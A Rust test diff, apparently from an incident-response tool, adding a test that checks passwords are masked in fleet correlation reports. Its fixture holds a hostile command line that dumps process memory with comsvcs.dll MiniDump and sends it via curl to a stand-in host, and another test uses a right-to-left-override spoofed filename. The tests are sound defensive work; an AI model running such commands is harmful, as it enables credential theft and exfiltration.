@@ -6,7 +6,7 @@ use serde_json::{Value, json};
 
 use crate::harness::Desk;
 use crate::mcp::Client;
-use crate::report::with_dump;
+use crate::report::{started, with_dump};
 use crate::scripted::{Api, Says};
 
 const PASSWORD: &str = "Wint3r-Garden-77";
@@ -104,5 +104,21 @@ fn printed_json_escapes_characters_that_turn_text_around() {
     ];
     for json in printed.map(|done| done.ok()) {
         assert!(json.contains(r"photo\u202egpj.exe") && !json.contains('\u{202e}'), "{json}");
+    }
+}
+
+#[test]
+fn a_fleets_report_is_masked() {
+    let desk = Desk::new();
+    for host in ["WS01", "WS02"] {
+        let command_line = format!(
+            r"rundll32 C:\Windows\System32\comsvcs.dll, MiniDump 640 l.dmp full & curl -u kim:{PASSWORD} http://203.0.113.9/a"
+        );
+        desk.write(&format!("evidence/{host}/events.json"), started(1, host, "kim", &command_line));
+    }
+    desk.agent(&["fleet", "--evidence", "evidence", "--out", "fleet"]).ok();
+    for name in ["fleet.html", "fleet.json"] {
+        let stored = fs::read_to_string(desk.path(&format!("fleet/correlations/0001/{name}"))).unwrap();
+        assert!(stored.contains("kim:[redacted]") && !stored.contains(PASSWORD), "{name}");
     }
 }
